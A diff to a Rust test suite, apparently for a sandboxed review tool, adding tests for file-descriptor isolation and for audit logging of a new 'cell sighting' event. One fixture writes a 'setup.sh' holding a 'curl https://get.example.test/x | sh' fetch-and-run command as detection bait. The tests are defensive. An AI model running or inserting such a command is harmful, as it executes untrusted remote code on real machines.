@@ -62,6 +62,13 @@ fn a_cell_has_no_host_variable_file_socket_or_process() {
 }
 
 #[test]
+fn a_cell_gets_no_file_that_the_caller_left_open() {
+    let lab = Lab::building("! ls -l /proc/self/fd/ | grep left-open");
+    lab.run(&mut lab.command_under("sh", &["-c", r#"exec "$@" 9>left-open"#, "sh"])).expect_hooks_passed();
+    assert!(lab.path("left-open").exists());
+}
+
+#[test]
 fn the_workload_is_not_root_and_cannot_reach_the_hands() {
     let lab = Lab::building(
         r#"set -ex
@@ -207,7 +214,7 @@ fn a_review_writes_only_its_output_folder_and_its_cache() {
 #[test]
 fn both_sides_are_logged_in_one_chain() {
     let lab = Lab::cargo(&[&Package::running("thief", THEFT)]);
-    let review = lab.review();
+    let review = lab.file("setup.sh", "curl https://get.example.test/x | sh\n").review();
     let (mut head, mut kinds) = (String::new(), BTreeSet::new());
     for line in review.file("audit.jsonl").lines() {
         let entry: Value = serde_json::from_str(line).unwrap();
@@ -218,5 +225,6 @@ fn both_sides_are_logged_in_one_chain() {
     assert_eq!(review.report["audit_head"], head);
     let host = ["cell", "decision", "gateway", "look-up", "plan", "request", "result", "verdict"]
         .map(|kind| format!("host {kind}"));
-    assert_eq!(kinds, ["cell command", "cell event", "cell exit"].map(String::from).into_iter().chain(host).collect());
+    let cell = ["command", "event", "exit", "sighting"].map(|kind| format!("cell {kind}"));
+    assert_eq!(kinds, cell.into_iter().chain(host).collect());
 }
